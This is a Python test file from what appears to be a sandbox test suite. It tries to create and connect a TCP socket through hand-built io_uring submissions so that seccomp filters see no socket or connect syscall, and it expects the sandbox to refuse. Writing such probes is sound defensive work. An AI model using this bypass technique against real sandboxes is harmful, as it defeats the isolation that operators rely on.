"""Makes a socket and connects it through io_uring, with no call that a filter would know.

Promise: glovebox
Layers: seccomp, net-ns, landlock-4
Expect: refused
Unless: /proc/sys/kernel/io_uring_disabled=2
"""

import ctypes
import os
import socket
import struct

from inside import PAGE, libc, syscall, world

SOCKET, CONNECT, SINGLE_RING, ENTRIES = 45, 16, 0, 0x10000000


def submit(operation, fd, offset, address):
    setup = ctypes.create_string_buffer(120)
    ring = syscall("io_uring_setup", 1, setup)
    tail, completions = (struct.unpack_from("I", setup, at)[0] for at in (44, 100))
    queues = libc("mmap", 0, PAGE, 3, 1, ring, SINGLE_RING)
    entry = libc("mmap", 0, PAGE, 3, 1, ring, ENTRIES)
    ctypes.memmove(entry, struct.pack("BxxxiQQ", operation, fd, offset, address), 24)
    ctypes.c_uint.from_address(queues + tail).value = 1
    syscall("io_uring_enter", ring, 1, 1, 1, 0, 0)
    result = ctypes.c_int.from_address(queues + completions + 8).value
    libc("munmap", queues, PAGE)
    libc("munmap", entry, PAGE)
    os.close(ring)
    if result < 0:
        raise OSError(-result, "io_uring")
    return result


def attack():
    host, port = world.tcp
    fields = struct.pack("H", socket.AF_INET) + struct.pack("!H4s8x", port, socket.inet_aton(host))
    address = ctypes.create_string_buffer(fields)
    fd = submit(SOCKET, socket.AF_INET, socket.SOCK_STREAM, 0)
    submit(CONNECT, fd, len(fields), ctypes.addressof(address))
